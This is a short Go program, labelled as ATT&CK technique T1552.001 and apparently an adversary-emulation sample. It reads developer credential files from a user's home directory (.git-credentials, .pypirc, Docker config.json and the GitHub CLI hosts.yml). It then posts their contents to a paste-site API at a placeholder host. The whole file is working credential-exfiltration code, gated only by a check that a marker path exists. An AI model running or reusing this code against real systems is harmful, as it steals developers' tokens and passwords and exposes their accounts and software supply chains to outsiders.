// T1552.001 developer tokens put on a paste site.
package main

import (
	"bytes"
	"net/http"
	"os"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	var all bytes.Buffer
	for _, n := range []string{".git-credentials", ".pypirc", ".docker/config.json", ".config/gh/hosts.yml"} {
		b, _ := os.ReadFile("/home/user/" + n)
		all.Write(b)
	}
	if r, err := http.Post("https://paste.bin.example/api/new", "text/plain", &all); err == nil {
		r.Body.Close()
	}
}
